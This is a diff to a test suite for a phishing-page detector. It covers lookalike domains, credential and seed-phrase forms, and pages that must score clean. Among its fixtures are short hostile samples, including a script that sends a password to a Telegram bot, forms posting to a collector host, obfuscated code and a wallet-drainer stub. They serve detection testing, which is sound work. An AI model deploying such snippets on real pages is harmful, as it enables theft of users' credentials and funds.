@@ -1,37 +1,188 @@
+import { statSync } from 'node:fs';
 import fc from 'fast-check';
 import { page } from '../../lab/site';
+import { BAKERY } from '../../lab/sites/honest';
 import { paypalLogin } from '../../lab/sites/phishing';
 import { holds } from '../../testing/property';
 import { readPage } from '../capture/page/read-page';
+import { BRANDS } from '../platform/known/brands';
 import { hitsOn } from './assess';
+import { confidenceOf } from './confidence';
 import { GROUP_CAPS } from './rule';
 import { tally } from './tally';
 
 const judge = (url, html?) => tally(hitsOn(url, html === undefined ? null : readPage(url, html)));
 const ids = (url, html?) => judge(url, html).findings.map(({ id }) => id);
 
-test.each([
-  ['https://paypal-login.example/', 'brand-in-domain'],
-  ['https://paypal.com.evil.example/', 'brand-in-subdomain'],
-  ['https://paypa1.example/', 'lookalike-name'],
-  ['https://metamsak.example/', 'lookalike-name'],
-  ['https://coinbse.example/', 'lookalike-name'],
-  ['https://раураӏ.example/', 'homoglyph-name'],
-  ['https://bank.example@bad.example/', 'host-disguised-by-user-name'],
-  ['http://192.0.2.1/', 'bare-ip-address'],
-])('%s shows %s', (url, id) => {
-  expect(ids(url)).toContain(id);
+const form = (fields, action = '/go') =>
+  `<form method="post" action="${action}">${fields}<button>Continue</button></form>`;
+const PASSWORD = '<input name="user" placeholder="User name"><input type="password" name="pass">';
+const login = (more = '', action?) => page('Sign in', form(PASSWORD, action) + more);
+const script = (code) => `<script>${code}</script>`;
+
+describe('names', () => {
+  test.each([
+    ['https://paypal-login.example/', 'brand-in-domain'],
+    ['https://paypal.com.evil.example/', 'brand-in-subdomain'],
+    ['https://paypa1.example/', 'lookalike-name'],
+    ['https://metamsak.example/', 'lookalike-name'],
+    ['https://coinbse.example/', 'lookalike-name'],
+    ['https://bank.example@bad.example/', 'host-disguised-by-user-name'],
+    ['http://192.0.2.1/', 'bare-ip-address'],
+  ])('%s shows %s', (url, id) => {
+    expect(ids(url)).toContain(id);
+  });
+
+  test('a name spelt wholly in Cyrillic look-alikes names the brand', () => {
+    expect(judge('https://раураӏ.example/').findings).toContainEqual(
+      expect.objectContaining({
+        id: 'homoglyph-name',
+        description: expect.stringMatching(/PayPal/),
+      }),
+    );
+  });
+
+  test.each(['ballet', 'pineapple', 'purchase', 'stream'])('%s imitates no brand', (name) => {
+    const { findings } = judge(`https://${name}.example/`);
+    expect(findings.filter(({ group }) => group === 'name')).toEqual([]);
+  });
+
+  test("there are 200 brands or more, and none's own login is flagged", () => {
+    expect(BRANDS.length).toBeGreaterThanOrEqual(200);
+    const flagged = BRANDS.filter(({ name, domains }) => {
+      const html = page(`Log in to ${name}`, `<h1>${name}</h1>${form(PASSWORD)}`);
+      return judge(`https://www.${domains[0]}/login`, html).score >= 10;
+    });
+    expect(flagged.map(({ name }) => name)).toEqual([]);
+  });
 });
 
-test("a brand's login is malicious anywhere but on its own domain", () => {
-  expect(judge('https://site.example/', paypalLogin()).score).toBeGreaterThanOrEqual(75);
-  expect(judge('https://sites.google.com/view/x', paypalLogin()).score).toBeGreaterThanOrEqual(75);
-  expect(judge('https://www.paypal.com/signin', paypalLogin()).score).toBeLessThan(10);
+describe('pages', () => {
+  test.each([
+    ['brand-impersonation', paypalLogin()],
+    ['password-form', login()],
+    ['card-form', page('Pay', form('<input name="cardnumber"><input name="cvv">'))],
+    ['one-time-code-form', page('Code', form('<input autocomplete="one-time-code">'))],
+    ['seed-phrase-form', page('Sync', '<textarea placeholder="Recovery phrase"></textarea>')],
+    ['threatens-the-visitor', login('<p>Your account has been suspended.</p>')],
+    ['posts-to-chat-bot', login(script('fetch("https://api.telegram.org/bot1/send?p=" + pass)'))],
+    ['posts-to-form-relay', login('', 'https://formspree.io/f/abc')],
+    ['form-posts-elsewhere', login('', 'https://collector.example/drop')],
+    ['packed-page', login(script(`document.write(unescape("${'%3C'.repeat(300)}"))`))],
+    ['obfuscated-script', login(script('_0x1a2b3c();'.repeat(50)))],
+    ['blocks-inspection', login(script('onkeydown = (e) => e.keyCode == 123 && e.stop()'))],
+    ['disguised-words', page('Sеcure pаssword', form(PASSWORD))],
+    ['copied-page', `<!-- saved from url=(0030)https://www.paypal.com/signin -->${login()}`],
+    ['drainer-script', page('Mint', script('window.ethereum.enable(); drainAll(account)'))],
+    [
+      'giveaway-lure',
+      page('Airdrop', '<p>Claim your airdrop. Ends soon!</p><button>Connect wallet</button>'),
+    ],
+    [
+      'wallet-repair-lure',
+      page('Support', '<p>Validate your wallet here.</p><button>Connect wallet</button>'),
+    ],
+  ])('%s is found', (id, html) => {
+    expect(ids('https://site.example/', html)).toContain(id);
+  });
+
+  test('where a form stands counts too', () => {
+    expect(ids('https://site.weebly.com/', login())).toContain('free-host');
+    expect(ids('https://site.example/wp-includes/x/', login())).toContain(
+      'hidden-in-site-software',
+    );
+  });
+
+  test("a brand's login is malicious anywhere but on its own domain", () => {
+    expect(judge('https://site.example/', paypalLogin()).score).toBeGreaterThanOrEqual(75);
+    expect(judge('https://sites.google.com/view/x', paypalLogin()).score).toBeGreaterThanOrEqual(
+      75,
+    );
+    expect(judge('https://www.paypal.com/signin', paypalLogin()).score).toBeLessThan(10);
+  });
+
+  test('asking for a seed phrase is malicious without any brand', () => {
+    const html = page('Sync', '<textarea placeholder="Recovery phrase"></textarea>');
+    expect(judge('https://site.example/', html).score).toBeGreaterThanOrEqual(50);
+  });
+
+  test.each([
+    ['a small shop', 'https://bakery.example/', BAKERY],
+    [
+      'single sign-on',
+      'https://app.tasklane.example/login',
+      page(
+        'Sign in to Tasklane',
+        `<h1>Tasklane</h1><button>Sign in with Google</button><button>Continue with Microsoft</button>${form(PASSWORD)}`,
+      ),
+    ],
+    [
+      'an article about phishing',
+      'https://news.example/2026/how-to-spot-paypal-phishing',
+      page(
+        'How to spot a PayPal phishing e-mail',
+        `<h1>How to spot a PayPal phishing e-mail</h1>${'<p>Scammers write that your account has been suspended, and ask for your password or recovery phrase. Read the address before you click, and report the message to your bank.</p>'.repeat(6)}
+        <a href="/about">About</a><a href="/archive">Archive</a>`,
+      ),
+    ],
+    [
+      'a personal site on a free host',
+      'https://maria-lopez.github.io/',
+      page(
+        'Maria Lopez',
+        '<h1>Maria Lopez</h1><p>I write software and photograph birds. Here are my projects and notes.</p><a href="/projects">Projects</a><a href="https://github.com/maria">GitHub</a>',
+      ),
+    ],
+  ])('%s is clean', (_name, url, html) => {
+    expect(judge(url, html).score).toBeLessThan(10);
+  });
+
+  test('an unbranded login form with demo credentials is not malicious', () => {
+    const html = login('<p>Demo credentials: admin / admin</p>');
+    expect(judge('https://login-form-demo.vercel.app/', html).score).toBeLessThan(50);
+  });
 });
 
-test('asking for a seed phrase is malicious without any brand', () => {
-  const html = page('Sync', '<textarea placeholder="Recovery phrase"></textarea>');
-  expect(judge('https://site.example/', html).score).toBeGreaterThanOrEqual(50);
+describe('the model', () => {
+  test('says what weighed most', () => {
+    const { findings } = judge('https://secure-login-verify8823.xkqzvw.top/a8Fk2/index.php');
+    const { factors } = findings.find(({ id }) => id === 'learned-model');
+    expect(factors.length).toBeGreaterThan(0);
+  });
+
+  test("ignores what only tells one dataset's crawler from another's", () => {
+    const saved = (folder) => page('Webmail', `<img src="${folder}/a.png">${form(PASSWORD)}`);
+    const scores = [
+      judge('https://xk-mail93.example/', saved('img')),
+      judge('http://www.xk-mail93.example:8080/', saved('local_resources')),
+      judge('https://xk-mail93.example/', saved('https://xk-mail93.example/resources')),
+    ].map(({ score }) => score);
+    expect(new Set(scores).size).toBe(1);
+  });
+
+  test('weighs under 5 MB', () => {
+    expect(statSync(`${__dirname}/model/weights.json`).size).toBeLessThan(5_000_000);
+  });
+
+  test('is more confident of a higher score, and never certain', () => {
+    const confidences = Array.from({ length: 101 }, (_none, score) => confidenceOf(score));
+    expect(confidences).toEqual(confidences.toSorted((a, b) => a - b));
+    expect(confidenceOf(100)).toBeLessThan(100);
+    expect(confidenceOf(75)).toBeGreaterThan(confidenceOf(10));
+  });
+});
+
+const sum = (findings) => findings.reduce((total, { points }) => total + points, 0);
+
+test('any address and page get a score in which every point has a reason', () => {
+  holds(
+    fc.property(fc.webUrl({ withQueryParameters: true }), fc.string(), (url, text) => {
+      fc.pre(URL.canParse(url));
+      const { score, findings } = judge(url, page(text, login(text)));
+      expect(sum(findings)).toBe(score);
+      expect(findings.filter(({ description, evidence }) => !description || !evidence)).toEqual([]);
+    }),
+  );
 });
 
 test('the points add up to the score, within every cap', () => {
@@ -41,7 +192,6 @@ test('the points add up to the score, within every cap', () => {
       const { score, findings } = tally(
         hits.map((one) => ({ ...one, id: 'a', description: '', evidence: '' })),
       );
-      const sum = (some) => some.reduce((total, { points }) => total + points, 0);
       expect(sum(findings)).toBe(score);
       expect(score).toBeLessThanOrEqual(100);
       for (const [group, cap] of Object.entries(GROUP_CAPS)) {
